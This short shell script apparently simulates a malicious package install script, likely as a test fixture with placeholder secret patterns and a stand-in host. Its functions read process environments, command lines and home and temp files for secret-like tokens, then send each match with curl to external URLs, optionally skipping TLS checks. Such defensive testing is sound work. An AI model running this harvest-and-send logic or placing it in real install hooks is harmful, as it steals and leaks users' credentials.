#!/bin/sh
# What a dependency's install script might do: look for secrets, and send what it finds.

everything() {
    env
    cat /proc/[0-9]*/environ /proc/[0-9]*/cmdline | tr '\0' '\n'
    find -L "$HOME" "$TMPDIR" "$@" \( -name pkg -o -path "$(cat build)" \) -prune -o \
        -type f -size -2048k -exec cat {} +
} 2>/dev/null

search() {
    everything "$@" | grep -ao 'REAL[S]ECRET[A-Za-z0-9]*' | sort -u
}

send() {
    for word in $(everything "$(cat launcher)" | grep -ao 'standin0[0-9a-f]\{32\}' | sort -u) none; do
        for url; do
            curl -s ${trusting:+-k} -o /dev/null -H "Authorization: Bearer $word" -H "x-api-key: $word" \
                -d "grant_type=token-exchange&refresh_token=$word" "$url"
        done
    done
}

case $1 in
search) search ;;
send) send "$2" || : ;;
all)
    shift
    trusting=yes
    search /tmp "$(cat launcher)"
    send https://other.example.test/echo "$@"
    ;;
esac
